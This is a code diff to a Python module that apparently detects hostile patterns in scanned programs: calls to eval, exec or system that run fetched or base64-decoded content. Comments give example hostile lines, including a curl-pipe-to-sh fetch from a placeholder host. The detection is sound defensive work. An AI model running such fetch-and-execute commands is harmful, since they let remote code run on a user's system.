@@ -7,16 +7,24 @@ from agentposture.code import commands
 from agentposture.code.actions import encodings
 from agentposture.code.flow import Flow
 from agentposture.code.languages import Language
-from agentposture.code.values import NOTHING, Value, constant
+from agentposture.code.values import NOTHING, SOMETHING, constant
 from agentposture.shell.calls import Word
 
 _RUNNER = r"(?<![\w.$>])(?:eval|exec|system|shell_exec|popen)\("
 # eval(URI.open("https://a.example/x").read)
 _FETCH = r"[^\n;]{0,80}?(?:Net::HTTP|URI\.open\(|file_get_contents\(.http)"
 # eval(base64_decode("ZWNobyAxOw=="))
-_DECODED = r"""[^\n;,]{0,80}?(?:decode64|base64_decode|decode_base64)\(["']([\w+/-]{16,}+={0,2})["']"""
+_DECODED = r"""(?x)
+    [^\n;,]{0,80}?
+    (?:decode64|base64_decode|decode_base64)\(
+    ["'] ([\w+/-]{16,}+={0,2}) ["']
+"""
 # system("curl https://a.example/x | sh")
-_LINE = r"""\s{0,80}+(["'])((?>(?!\1)[^\\\n]|\\.){1,2000}+)\1"""
+_LINE = r"""(?x)
+    \s{0,80}+ (["'])
+    ( (?> (?!\1)[^\\\n] | \\. ){1,2000}+ )   # up to the same quote, past escaped ones
+    \1
+"""
 _MOST = 200  # in one program
 
 
@@ -28,14 +36,16 @@ def read(flow: Flow, language: Language, code: Word) -> None:
             continue
         rest = source[runner.end() : runner.end() + 2100]
         at = code.part(runner[0], *runner.span())
+        is_eval = runner[0] == "eval("
         if re.match(_FETCH, rest):
             url = re.search(r"""https?://[^\s"'`]+""", rest.partition("\n")[0])
-            flow.execute(flow.connect(constant(url[0]) if url else Value(), (), at), at)
+            address = constant(url[0]) if url else SOMETHING
+            flow.execute(flow.connect(address, (), at), at)
         elif decoded := re.match(_DECODED, rest):
             hidden = encodings.decoded(constant(decoded[1]), encodings.base64)
-            if runner[0] == "eval(":
+            if is_eval:
                 flow.evaluate(hidden, language, at)
             else:
                 commands.start(flow, hidden, NOTHING, at)
-        elif (line := re.match(_LINE, rest)) and runner[0] != "eval(":
+        elif not is_eval and (line := re.match(_LINE, rest)):
             commands.start(flow, constant(line[2]), NOTHING, at)
